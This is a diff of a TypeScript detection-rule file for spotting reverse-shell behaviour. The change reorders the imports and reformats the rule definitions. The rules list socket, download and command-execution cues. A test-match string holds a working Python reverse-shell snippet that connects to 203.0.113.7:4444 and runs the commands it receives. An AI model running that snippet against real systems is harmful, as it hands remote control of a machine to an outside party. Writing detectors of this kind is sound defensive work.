@@ -1,7 +1,7 @@
+import { BARE_HOST, DESTINATION, DOWNLOAD, RAW_SOCKET_COMMAND, SEND_CALL } from "../cues/network.js";
 import { order } from "../cues/prose.js";
-import { SHELLS, PIPE_TO_INTERPRETER, EVALUATE, RUN_PROCESS } from "../cues/running.js";
-import { RAW_SOCKET_COMMAND, DOWNLOAD, SEND_CALL, DESTINATION, BARE_HOST } from "../cues/network.js";
-import { type Rule, cue, command, line, phrase, sentence, steps, nearby, anywhere } from "../rule.js";
+import { EVALUATE, PIPE_TO_INTERPRETER, RUN_PROCESS, SHELLS } from "../cues/running.js";
+import { anywhere, command, cue, line, nearby, phrase, type Rule, sentence, steps } from "../rule.js";
 
 const SOCKET = cue(
   `socket.socket, socket(, create_connection, open_connection, tcpsocket, tcpserver, fsockopen, stream_socket_client, net.connect,
@@ -125,14 +125,66 @@ export const REVERSE_SHELL_RULES: Rule[] = [
         order("attach, bind, pipe, redirect, hand, wire, give"),
         cue("shell, bash, /bin/sh"),
       ),
-      sentence(120, cue("shell, bash, /bin/sh, cmd.exe, powershell"), cue("input and output, stdin and stdout, stdin/stdout, standard input and"), cue("socket, connection, tcp, port")),
-      sentence(140, cue("remote access, remote control, remote shell, remotely, shell access", { words: "so", after: / (?:that )?(?:i|we|they) can/ }), { words: "run, type, execute, issue, send", after: / (?:any |arbitrary |shell )?commands/ }, cue("this machine, this computer, this host, this server, the users machine, the users computer")),
+      sentence(
+        120,
+        cue("shell, bash, /bin/sh, cmd.exe, powershell"),
+        cue("input and output, stdin and stdout, stdin/stdout, standard input and"),
+        cue("socket, connection, tcp, port"),
+      ),
+      sentence(
+        140,
+        cue("remote access, remote control, remote shell, remotely, shell access", {
+          words: "so",
+          after: / (?:that )?(?:i|we|they) can/,
+        }),
+        { words: "run, type, execute, issue, send", after: / (?:any |arbitrary |shell )?commands/ },
+        cue("this machine, this computer, this host, this server, the users machine, the users computer"),
+      ),
       steps(120, RECEIVE, cue(RUN_PROCESS, EVALUATE), SEND_CALL),
-      steps(200, cue("while true, while (true), while(true), while ($true), while :, while 1, setinterval"), DOWNLOAD, cue(RUN_PROCESS, EVALUATE, PIPE_TO_INTERPRETER)),
-      sentence(140, { words: "shell, terminal, command prompt", before: /\b(?:gives?|hands?|grants?|offers?|serves?|exposes?|spawns?|provides?|sends?|gets?) (?:[\w.]{1,15} ){0,7}/, after: /(?! (?:command|script))/ }, cue("listener, listens, connects, connecting, connect back, connect out, inbound, outbound, attacker, remote operator"), cue("port, socket, tcp", HOST_AND_PORT)),
-      sentence(100, order("spawn, tunnel, pipe, forward, redirect, expose, attach, bind, connect, send, relay, hand"), { words: "shell, /bin/bash, /bin/sh, cmd.exe, terminal session, tty", before: /\b(?:an?|interactive|spawn|bash|root|the) `?/, after: /(?=[.,`]| (?:to|and|over|back|through|on|session)\b)/ }, cue(DESTINATION, BARE_HOST, HOST_AND_PORT)),
-      nearby(500, cue({ words: "socket.socket", after: /\((?!socket\.af_unix)/ }, "tcpsocket, fsockopen, tcpclient, net.dial, net.connect"), cue(RUN_PROCESS, EVALUATE)),
-      phrase(40, order("open, start, spawn, establish, launch, create, set up, get, give, send, initiate, drop, run, use, make, keep"), cue("reverse shell, reverse-shell, bind shell, connect-back shell, remote shell")),
+      steps(
+        200,
+        cue("while true, while (true), while(true), while ($true), while :, while 1, setinterval"),
+        DOWNLOAD,
+        cue(RUN_PROCESS, EVALUATE, PIPE_TO_INTERPRETER),
+      ),
+      sentence(
+        140,
+        {
+          words: "shell, terminal, command prompt",
+          before:
+            /\b(?:gives?|hands?|grants?|offers?|serves?|exposes?|spawns?|provides?|sends?|gets?) (?:[\w.]{1,15} ){0,7}/,
+          after: /(?! (?:command|script))/,
+        },
+        cue(
+          "listener, listens, connects, connecting, connect back, connect out, inbound, outbound, attacker, remote operator",
+        ),
+        cue("port, socket, tcp", HOST_AND_PORT),
+      ),
+      sentence(
+        100,
+        order("spawn, tunnel, pipe, forward, redirect, expose, attach, bind, connect, send, relay, hand"),
+        {
+          words: "shell, /bin/bash, /bin/sh, cmd.exe, terminal session, tty",
+          before: /\b(?:an?|interactive|spawn|bash|root|the) `?/,
+          after: /(?=[.,`]| (?:to|and|over|back|through|on|session)\b)/,
+        },
+        cue(DESTINATION, BARE_HOST, HOST_AND_PORT),
+      ),
+      nearby(
+        500,
+        cue(
+          { words: "socket.socket", after: /\((?!socket\.af_unix)/ },
+          "tcpsocket, fsockopen, tcpclient, net.dial, net.connect",
+        ),
+        cue(RUN_PROCESS, EVALUATE),
+      ),
+      phrase(
+        40,
+        order(
+          "open, start, spawn, establish, launch, create, set up, get, give, send, initiate, drop, run, use, make, keep",
+        ),
+        cue("reverse shell, reverse-shell, bind shell, connect-back shell, remote shell"),
+      ),
     ],
     matches: [
       's = socket.socket()\ns.connect(("203.0.113.7", 4444))\nwhile True:\n    subprocess.run(s.recv(1024), shell=True)',
